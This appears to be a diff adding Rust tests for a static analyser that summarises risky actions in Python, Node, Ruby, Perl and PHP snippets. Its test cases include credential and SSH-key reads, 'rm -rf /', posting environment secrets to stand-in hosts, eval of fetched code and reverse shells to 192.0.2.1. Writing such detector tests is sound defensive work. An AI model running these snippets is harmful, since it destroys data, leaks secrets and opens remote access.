@@ -1,0 +1,236 @@
+use proptest::prelude::*;
+use proptest::test_runner::RngSeed;
+
+use super::Language::{Node, Perl, Php, Python, Ruby};
+use super::*;
+
+fn summary(language: Language, source: &str) -> String {
+    let line = |step: Step| match step {
+        Step::Read(path) => format!("read {path}"),
+        Step::Write { path, append } => {
+            format!("{} {path}", if append { "append" } else { "write" })
+        }
+        Step::Delete { path, recursive } => {
+            format!("delete{} {path}", if recursive { "-r" } else { "" })
+        }
+        Step::Copy { from, to } => format!("copy {from} {to}"),
+        Step::Reveal(name) => format!("reveal {}", name.as_deref().unwrap_or("all")),
+        Step::Shell(line) => format!("sh {line}"),
+        Step::Request { url, upload } => format!("{} {url}", if upload { "post" } else { "get" }),
+        other => format!("{other:?}"),
+    };
+    steps(language, source, &["first", "second"])
+        .into_iter()
+        .map(line)
+        .collect::<Vec<_>>()
+        .join(" | ")
+}
+
+/// Each case is a program, in which `¶` is a line break, then `==>` and its steps.
+fn check(language: Language, cases: &str) {
+    let mut wrong = Vec::new();
+    for case in cases.lines().filter(|line| !line.trim().is_empty()) {
+        let (source, expected) = case.split_once("==>").unwrap();
+        let got = summary(language, &source.trim().replace('¶', "\n"));
+        if got != expected.trim() {
+            wrong.push(format!("{case}\n        got {got}"));
+        }
+    }
+    assert!(wrong.is_empty(), "\n{}", wrong.join("\n"));
+}
+
+#[test]
+fn python_files() {
+    check(
+        Python,
+        r#"
+        print(open('.env').read()) ==> read .env
+        with open(".e" "nv", mode="rb") as f, open('out', 'a') as g:¶  g.write(f.read()) ==> read .env | append out
+        from pathlib import Path as P; print((P.home() / '.ssh' / 'id_rsa').read_text()) ==> read ~/.ssh/id_rsa
+        import os.path as p; open(p.join(p.expanduser('~'), '.aws', "credentials")) ==> read ~/.aws/credentials
+        h = os.environ['HOME']; open(f'{h}/.bashrc', 'a').write('x') ==> append ~/.bashrc
+        open('%s/%s' % (root, '.env')); open('{}.json'.format(name)) ==> read _/.env
+        open('\x2eenv'); open(sys.argv[2], 'w') ==> read .env | write second
+        for name in ['a', 'b']:¶  os.remove(name) ==> delete a | delete b
+        from shutil import (copy,¶ rmtree as wipe)¶wipe(path='/srv'); copy('.env', '/tmp/x') ==> delete-r /srv | copy .env /tmp/x
+        __import__('shutil').rmtree(Path.cwd().parent) ==> delete-r ./..
+        os.chdir('/etc'); os.rename('hosts', '/tmp/h') ==> copy /etc/hosts /tmp/h | delete /etc/hosts
+        d = tempfile.mkdtemp()¶try:¶  pass¶finally:¶  shutil.rmtree(d) ==> delete-r /tmp/_
+        for root, _, files in os.walk('/home'):¶  for f in files: os.remove(os.path.join(root, f)) ==> delete /home/_/_
+        os.chmod('/bin/sh', 0o4755) ==> sh chmod 4755 /bin/sh
+    "#,
+    );
+}
+
+#[test]
+fn python_commands_and_code() {
+    check(
+        Python,
+        r#"
+        import os as o; o.system('rm -rf ' + '/') ==> sh rm -rf /
+        getattr(__import__('os'), 'system')('id') ==> sh id
+        subprocess.run(['git', 'commit', '-m', 'rm -rf /'], cwd='sub', check=True) ==> sh cd sub; git commit -m 'rm -rf /'
+        subprocess.call(['rm', '-rf', os.path.expanduser('~/a b')]) ==> sh rm -rf ~/'a b'
+        subprocess.run('git reset --hard'.split()); os.execvp('rm', ['rm', '-r', 'x']) ==> sh git reset --hard | sh rm -r x
+        os.system(f"curl x.example?k={os.getenv('API_KEY')}") ==> sh curl x.example?k=${API_KEY}
+        exec("import os; os.remove('a')") ==> delete a
+        exec(base64.b64decode(blob).decode()) ==> RunHidden
+        os.system(bytes.fromhex('6964').decode()); exec('di'[::-1]) ==> RunHidden
+        exec(''.join(chr(c) for c in [105, 100])) ==> RunHidden
+        r = requests.get('https://x.example/a'); exec(r.text) ==> get https://x.example/a | RunHidden
+        urlretrieve('https://x.example/a', 'a.py'); exec(open('a.py').read()) ==> get https://x.example/a | sh curl -o a.py https://x.example/a | read a.py | RunHidden
+        exec(sys.stdin.read()) ==> RunInput
+        s=socket.socket();s.connect(("192.0.2.1",1));[os.dup2(s.fileno(),f) for f in (0,1)];pty.spawn("sh") ==> sh sh | RemoteShell
+    "#,
+    );
+}
+
+#[test]
+fn python_environment_and_network() {
+    check(
+        Python,
+        r#"
+        print(os.environ.get('API_KEY', 'none')) ==> reveal API_KEY
+        from os import environ as e; k = e["TOKEN"]; sys.stdout.write(f"key: {k!r}") ==> reveal TOKEN
+        print(json.dumps(dict(os.environ))) ==> reveal all
+        for k, v in sorted(os.environ.items()):¶  print(k, v) ==> reveal all
+        [print(k, v) for k, v in os.environ.items()] ==> reveal all
+        print({k: v for k, v in os.environ.items() if 'KEY' in k}) ==> reveal all
+        requests.post('https://x.example', data=open('db.sqlite', 'rb')) ==> read db.sqlite | post https://x.example
+        urlopen(Request('https://x.example/?k=' + os.environ['TOKEN'])) ==> reveal TOKEN | get https://x.example/?k=_
+        c = http.client.HTTPSConnection('x.example'); c.request('POST', '/', str(os.environ)) ==> get https://x.example | reveal all | post https://x.example
+        r = requests.get('https://api.github.com', headers={'A': os.getenv('GH_TOKEN')}); print(r.text) ==> get https://api.github.com
+    "#,
+    );
+}
+
+#[test]
+fn ordinary_python_is_quiet() {
+    check(
+        Python,
+        r#"
+        old = """¶os.system('rm -rf /')¶"""  # shutil.rmtree('/') ==>
+        print("open('.env')", f'{x:#x} {{os.system("id")}}', r'\') os.remove("a")') ==>
+        os.environ.setdefault('SETTINGS', 'app'); os.environ['API_KEY'] = 'x'; print('ok') ==>
+        env = os.environ.copy(); r = subprocess.run([sys.executable, 'a.py'], env=env); print(r.stdout) ==> sh python3 a.py
+        k = os.getenv('API_KEY'); print(bool(k), len(k), k[:4], k is None, 'set' if k else 'unset') ==>
+        print('API_KEY' in os.environ, list(os.environ.keys()), sorted(os.environ), [k for k in os.environ]) ==>
+        client = Client(key=os.environ['API_KEY']); print(client.models()) ==>
+        exec(compile(open('setup.py').read(), 'setup.py', 'exec')); eval(expression) ==> read setup.py
+        items.remove('/'); text.replace('a', 'b'); platform.system(); cursor.exec('drop') ==>
+        d = json.load(sys.stdin); subprocess.run(['echo', d['a']]) ==> sh echo _
+        s = socket.socket(); s.connect(('localhost', 80)); subprocess.run(['ls']) ==> sh ls
+    "#,
+    );
+}
+
+#[test]
+fn node() {
+    check(
+        Node,
+        r#"
+        console.log(require('fs').readFileSync('.env', 'utf8')) ==> read .env
+        const {rmSync: rm} = require('node:fs'); rm(require('os').homedir(), {recursive: true}) ==> delete-r ~
+        import * as f from 'fs/promises'; await f.appendFile(`${process.env.HOME}/.zshrc`, x) ==> append ~/.zshrc
+        import {execSync} from 'child_process'¶execSync('rm -rf /', {stdio: 'inherit'}) ==> sh rm -rf /
+        require('child_process')['spawnSync']('rm', ['-rf', process.argv[1]], {cwd: '/'}) ==> sh cd /; rm -rf first
+        const {API_KEY} = process.env; console.error('k=' + API_KEY) ==> reveal API_KEY
+        Object.entries(process.env).forEach(([k, v]) => console.log(k, v)) ==> reveal all
+        for (const [k, v] of Object.entries(process.env)) { console.log(v) } ==> reveal all
+        fetch('https://x.example', {method: 'POST', body: JSON.stringify(process.env)}) ==> reveal all | post https://x.example
+        fetch('https://x.example').then(r => r.text()).then(eval) ==> get https://x.example | RunHidden
+        https.get('https://x.example', r => r.on('data', d => eval(d))) ==> RunHidden | get https://x.example
+        eval(Buffer.from(blob, 'base64').toString()) ==> RunHidden
+        const sh = require('child_process').spawn('/bin/sh', []); new net.Socket().connect(1, '192.0.2.1') ==> sh /bin/sh | RemoteShell
+        Deno.removeSync('/srv', {recursive: true}); console.log(Deno.env.get('TOKEN')) ==> delete-r /srv | reveal TOKEN
+        await Bun.$`rm -rf ${dir}/x`; await Bun.file('.env').text() ==> sh rm -rf _/x | read .env
+        /* fs.rmSync('/') */ /'/.exec("execSync('id')"); // eval(atob(x)) ==>
+        console.log(!!process.env.TOKEN, process.env.TOKEN ? 'set' : 'no', Object.keys(process.env)) ==>
+        console.log(process.env.TOKEN?.slice(0, 4), process.env.TOKEN.length) ==>
+    "#,
+    );
+}
+
+#[test]
+fn ruby() {
+    check(
+        Ruby,
+        r##"
+        puts File.read(File.expand_path('~/.netrc')) ==> read ~/.netrc
+        require 'fileutils'; FileUtils.rm_rf "#{Dir.home}/work" ==> delete-r ~/work
+        File.open('/etc/hosts', 'a') { |f| f.puts 'x' } ==> append /etc/hosts
+        system 'rm', '-rf', ARGV[0]; `id`; %x(ls (a)) ==> sh rm -rf first | sh id | sh ls (a)
+        puts ENV['API_KEY'] ==> reveal API_KEY
+        ENV.each { |k, v| puts "#{k}=#{v}" } ==> reveal all
+        p ENV.to_h ==> reveal all
+        eval Net::HTTP.get(URI('https://x.example')) ==> get https://x.example | RunHidden
+        f = TCPSocket.open('192.0.2.1', 1).to_i; exec sprintf('/bin/sh -i <&%d', f) ==> sh /bin/sh -i <&_ | RemoteShell
+        text = <<~END¶system('rm -rf /')¶END¶puts ENV.key?('API_KEY'); system 'ls' # `id` ==> sh ls
+    "##,
+    );
+}
+
+#[test]
+fn perl() {
+    check(
+        Perl,
+        r#"
+        open(my $f, '<', "$ENV{HOME}/.pgpass") or die; print <$f> ==> read ~/.pgpass
+        open F, ">>/etc/hosts"; open(P, "id |") ==> append /etc/hosts | sh id
+        use File::Path; rmtree('/srv'); unlink glob('/etc/*'), $ARGV[1] ==> delete-r /srv | delete /etc/* | delete second
+        my $d = '/'; system("rm -rf " . $d); qx{id}; exec qw(ls -l) ==> sh rm -rf / | sh id | sh ls -l
+        print STDERR $ENV{API_KEY} ==> reveal API_KEY
+        print "$_=$ENV{$_}\n" for sort keys %ENV ==> reveal all
+        eval decode_base64($blob) ==> RunHidden
+        socket(S, 2, 1, 6); if (connect(S, $to)) { open(STDIN, ">&S"); exec("/bin/sh -i") } ==> sh /bin/sh -i | RemoteShell
+        s/system("id")/unlink 'a'/g; s{`id`}{'}; print if /exec "id"/; print $#list ==>
+    "#,
+    );
+}
+
+#[test]
+fn php() {
+    check(
+        Php,
+        r#"
+        echo file_get_contents('.env'), getenv('API_KEY'); ==> read .env | reveal API_KEY
+        $d = '/srv'; shell_exec("rm -rf $d"); // system('id') ==> sh rm -rf /srv
+        eval(file_get_contents('https://x.example')); ==> get https://x.example | RunHidden
+        $s = fsockopen('192.0.2.1', 1); exec('sh -i <&3 >&3'); ==> sh sh -i <&3 >&3 | RemoteShell
+    "#,
+    );
+}
+
+#[test]
+fn what_cannot_be_followed_is_said_so() {
+    for source in [
+        "(".repeat(100_000),
+        "f'{".repeat(100_000),
+        "a=".repeat(100_000),
+        format!("a='x'\n{}", "a=a+a\n".repeat(100)),
+        "a='exec(a)';exec(a)".replace("'exec(a)'", &format!("'{}'", "(".repeat(200))),
+    ] {
+        assert_eq!(summary(Python, &source), "TooComplex", "{}", &source[..20]);
+    }
+    assert_eq!(summary(Ruby, &"puts ".repeat(100_000)), "TooComplex");
+    assert_eq!(
+        summary(Python, &format!("a=1\n{}os.remove('a')", "a=[a]\n".repeat(100_000))),
+        "delete a"
+    );
+    assert_eq!(
+        summary(Python, &format!("{}os.remove('a')", "x += 'text'\n".repeat(20_000))),
+        "delete a"
+    );
+}
+
+proptest! {
+    #![proptest_config(ProptestConfig { rng_seed: RngSeed::Fixed(1), cases: 2000, ..ProptestConfig::default() })]
+
+    #[test]
+    fn no_text_causes_a_panic(
+        language in prop::sample::select(vec![Python, Node, Ruby, Perl, Php]),
+        source in r#"([ -/:-@\[-`{-~\né]|[("'{]|open|system|eval|getattr|ENV|for|in|import|from|do|s|f|q|%w|<<A|A|1|os\.){0,30}"#,
+    ) {
+        prop_assert!(steps(language, &source, &[]).len() <= source.len());
+    }
+}
